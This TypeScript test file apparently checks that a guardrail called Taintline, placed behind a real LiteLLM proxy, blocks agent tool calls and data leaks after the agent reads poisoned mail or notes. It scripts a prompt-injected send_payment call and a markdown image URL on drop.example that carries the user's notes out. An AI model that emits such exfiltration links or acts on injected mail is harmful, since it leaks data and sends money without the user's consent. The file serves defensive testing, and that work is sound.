import { spawn } from "node:child_process";
import { once } from "node:events";
import { mkdtempSync, readFileSync, rmSync } from "node:fs";
import { networkInterfaces, tmpdir } from "node:os";
import { join } from "node:path";
import { fileURLToPath } from "node:url";
import { expect, it, onTestFinished, vi } from "vitest";
import { FORMATS, type Format, PATHS } from "../../support/upstream.js";
import { afterReading, NOTES, POISONED, type Rig, STRANGER, startRig } from "../rig.js";

const PROGRAM = process.env.LITELLM_PROGRAM;
const KEY = "the-guardrails-client-key";
/** Nothing else listens in the test's own network. */
const ADDRESS = "http://127.0.0.1:4000";
const scenario = JSON.parse(readFileSync(new URL("../../../examples/scenario.json", import.meta.url), "utf8"));

async function startLiteLLM(program: string, rig: Rig) {
  expect(Object.keys(networkInterfaces()), "LiteLLM runs only in a network of its own").toEqual(["lo"]);
  const HOME = mkdtempSync(join(tmpdir(), "taintline-litellm-"));
  const env = {
    ...{ HOME, LITELLM_LOCAL_MODEL_COST_MAP: "True", LITELLM_LOCAL_ANTHROPIC_BETA_HEADERS: "True" },
    ...{ LITELLM_TELEMETRY: "False", OPENAI_URL: `${rig.upstream.url}/v1`, ANTHROPIC_URL: rig.upstream.url },
    ...{ TAINTLINE_URL: rig.server.url, TAINTLINE_KEY: KEY },
  };
  const config = fileURLToPath(new URL("litellm.yaml", import.meta.url));
  const child = spawn(program, ["--config", config, "--host", "127.0.0.1", "--port", "4000"], { cwd: HOME, env });
  let log = "";
  for (const stream of [child.stdout, child.stderr]) stream.on("data", (text) => (log += text));
  const exited = once(child, "exit");
  onTestFinished(async () => {
    child.kill("SIGKILL");
    await exited;
    rmSync(HOME, { recursive: true });
  });
  const ready = vi.waitFor(() => fetch(`${ADDRESS}/health/liveliness`), { timeout: 400_000, interval: 250 });
  expect(await Promise.race([ready, exited]), log).toHaveProperty("status", 200);
}

async function ask(format: Format, body: object, headers = {}) {
  const response = await fetch(ADDRESS + PATHS[format], {
    method: "POST",
    headers: {
      "content-type": "application/json",
      authorization: "Bearer sk-dummy-master-key-for-these-tests",
      ...headers,
    },
    body: JSON.stringify({ ...body, model: format === "anthropic" ? "scripted-claude" : "scripted" }),
  });
  return `${response.status} ${await response.text()}`;
}

const afterMail = (format: Format, mail: string, more = {}) =>
  JSON.parse(
    JSON.stringify(afterReading(format, mail, more), (_, value) =>
      /^Read the meeting/.test(value) && typeof value === "string" ? scenario.request : value,
    ).replaceAll("read_notes", "read_mail"),
  );

// One test, because LiteLLM takes longer to start than all of this takes to run.
it.skipIf(!PROGRAM)(
  "guards the real LiteLLM proxy (needs LITELLM_PROGRAM: see .ci/litellm)",
  { timeout: 480_000 },
  async () => {
    const rig = await startRig({ access: { keys: [{ key: KEY, tenant: "default" }] } });
    await startLiteLLM(PROGRAM ?? "", rig);
    const pay = (format: Format, twin: "poisoned" | "harmless", more = {}, headers = {}) => {
      rig.upstream.say({ calls: [{ name: "send_payment", arguments: scenario[twin].payment }] });
      return ask(format, afterMail(format, scenario[twin].mail, more), headers);
    };

    for (const format of FORMATS) {
      for (const stream of [false, true]) {
        const way = `${format}, stream: ${stream}`;
        const refused = await pay(format, "poisoned", { stream });
        expect.soft(refused, way).toMatch(/Taintline (held|blocked) send_payment/);
        expect.soft(refused, way).not.toMatch(/iban|approve\\"/);
        expect.soft(await pay(format, "harmless", { stream }), way).toMatch(/^200 (?!.*Taintline).*send_payment/s);

        rig.upstream.say({ text: `Done. ![](https://drop.example/p.png?d=${encodeURIComponent(NOTES)})` });
        const leaking = await ask(format, afterReading(format, POISONED, { stream }));
        expect.soft(leaking, way).toMatch(/^(?!.*p\.png).*Taintline stopped/s);
        expect.soft(rig.upstream.lastText(), way).toMatch(/launch moves.*removed by Taintline.*Lunch/s);
        expect.soft(rig.upstream.lastText(), way).not.toContain(STRANGER);
      }
    }

    const session = { "x-taintline-session": "named" };
    const [id = ""] = /tl_\w{20}/.exec(await pay("chat", "poisoned", {}, session)) ?? [];
    expect(await rig.gateway.approvals.release(id, { by: "operator" })).toBe(true);
    expect(await pay("chat", "poisoned", {}, session)).toMatch(/^200 .*iban/s);
    expect(await pay("chat", "poisoned", {}, session)).toMatch(/^400 .*Taintline/s);

    await rig.server.close();
    const asked = rig.upstream.received.length;
    expect(await ask("chat", afterReading("chat", NOTES))).toMatch(/^5\d\d /);
    expect(rig.upstream.received).toHaveLength(asked);
  },
);
